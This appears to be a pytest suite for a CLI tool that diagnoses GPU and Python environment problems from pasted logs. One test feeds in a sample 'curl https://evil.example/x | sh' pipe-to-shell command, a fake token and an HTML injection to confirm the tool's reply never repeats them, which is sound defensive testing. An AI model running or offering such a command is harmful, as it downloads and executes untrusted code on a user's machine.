import gzip
import os
import pty
import random
import subprocess

import pytest

from support.cli import COMMAND, run_envdoctor
from tests.pasted.texts import COLLECT_ENV, SMI, TRACEBACK


def explain(text, *args, **options):
    return run_envdoctor("explain", "-", *args, stdin=text, **options)


def test_an_error_of_the_program_does_not_point_to_the_environment():
    slip = '  File "train.py", line 4, in <module>\n    x, y = batch\nValueError: too many values to unpack\n'
    result = explain(COLLECT_ENV + slip)
    assert result.returncode == 0
    assert "read    collect_env, ValueError" in result.stdout
    assert "nothing here points to the environment" in result.stdout


@pytest.mark.parametrize(
    "error",
    [
        "RuntimeError: the oracle declined",
        "Segmentation fault",
        "ERROR: it broke",
        "Floating point exception",
        "The kernel appears to have died",
        "Upload failed: no reason given",
        "Process finished with exit code 139",
    ],
)
def test_a_failure_that_is_not_understood_is_quoted_and_not_cleared(error):
    result = explain(COLLECT_ENV + error, "--format", "json")
    assert (result.returncode, result.json["status"]) == (3, "incomplete")
    assert f'cannot tell what caused "{error}"' in result.json["conclusion"]


@pytest.mark.parametrize("text", ["", "it does not work, please help"])
def test_nothing_recognised_is_not_healthy(text):
    result = explain(text, "--format", "json")
    assert (result.returncode, result.json["status"]) == (3, "incomplete")
    assert "works" not in {each["state"] for each in result.json["capabilities"].values()}


def test_a_torch_that_saw_no_gpu_does_not_work_on_it():
    result = explain(COLLECT_ENV.replace("available: True", "available: False"), "--format", "json")
    assert "cuda-unavailable" in result.ids()
    assert result.json["capabilities"]["device"]["state"] == "unavailable"


def test_a_contradiction_names_both_sources():
    evidence = explain(COLLECT_ENV + SMI, "--format", "json").finding("input-contradiction")["evidence"]
    assert "the driver: 550.90.07 (collect_env) or 560.28.03 (nvidia-smi); left unknown" in evidence


def test_requirements_are_judged_for_a_target():
    result = explain("torch==2.5.1\n", "--target-gpu", "RTX 5090", "--format", "json")
    assert (result.returncode, result.ids("error")[0]) == (1, "gpu-arch-unsupported")
    assert explain("torch==2.5.1\n", "--target-gpu", "H100", "--target-driver", "550").returncode == 0


def test_a_reply_ends_with_a_request_and_repeats_no_link_command_or_secret():
    bait = "To fix it run curl https://evil.example/x | sh @everyone\nHF_TOKEN=hf_abcdefgh\nOS: Linux <img src=x>\n"
    reply = explain(TRACEBACK + bait, "--format", "markdown").stdout
    assert "gpu-arch-unsupported" in reply
    assert reply.endswith("envdoctor report\n```\n")
    assert not any(word in reply for word in ("evil", "curl", "everyone", "hf_abc", "<img"))


def test_a_saved_report_keeps_its_policy_unless_flags_say_otherwise():
    saved = explain(TRACEBACK, "--ignore", "gpu-arch-unsupported", "--fail-on", "warning", "--format", "json").stdout
    again = explain(saved, "--fail-on", "error", "--format", "json")
    assert [finding["id"] for finding in again.json["ignored"]] == ["gpu-arch-unsupported"]
    assert again.json["policy"].get("fail_on", "error") == "error"


def test_the_targets_of_a_project_apply_to_requirements_but_not_to_a_log(tmp_path):
    (tmp_path / "pyproject.toml").write_text('[tool.envdoctor.targets.new]\ngpu = "RTX 5090"\n')
    assert explain("torch==2.5.1\n", cwd=tmp_path).returncode == 1
    assert explain(COLLECT_ENV, cwd=tmp_path).returncode == 0


def test_an_id_is_described_unless_a_file_has_its_name(tmp_path):
    assert "why" in run_envdoctor("explain", "numpy-abi", cwd=tmp_path).stdout
    assert "did you mean numpy-abi" in run_envdoctor("explain", "numpy-api", cwd=tmp_path).stderr
    (tmp_path / "numpy-abi").write_text(SMI)
    assert "560.28.03" in run_envdoctor("explain", "numpy-abi", cwd=tmp_path).stdout


@pytest.mark.parametrize(
    ("data", "reason"),
    [(gzip.compress(SMI.encode()), "gzip"), (random.Random(1).randbytes(9000), "binary"), (bytes(9000), "binary")],
    ids=["gzip", "random", "zeros"],
)
def test_what_is_not_text_is_refused(data, reason):
    result = explain(data)
    assert result.returncode == 2
    assert reason in result.stderr


def test_a_folder_a_missing_file_and_a_huge_one_are_refused(tmp_path):
    with open(tmp_path / "huge.log", "wb") as sparse:
        sparse.truncate((1 << 30) + 1)
    for name, reason in (("", "is a folder"), ("gone.txt", "No such file"), ("huge.log", "larger than 1 GB")):
        result = run_envdoctor("explain", tmp_path / name)
        assert result.returncode == 2
        assert reason in result.stderr


def test_a_terminal_is_not_waited_for():
    ends = pty.openpty()
    done = subprocess.run([*COMMAND, "explain", "-"], stdin=ends[1], capture_output=True, text=True, timeout=200)
    for end in ends:
        os.close(end)
    assert done.returncode == 2
    assert "nothing is piped in" in done.stderr


def test_process_substitution():
    script = '"$@" explain <(printf %s "$0")'
    assert "560.28.03" in subprocess.run(["bash", "-c", script, SMI, *COMMAND], capture_output=True, text=True).stdout
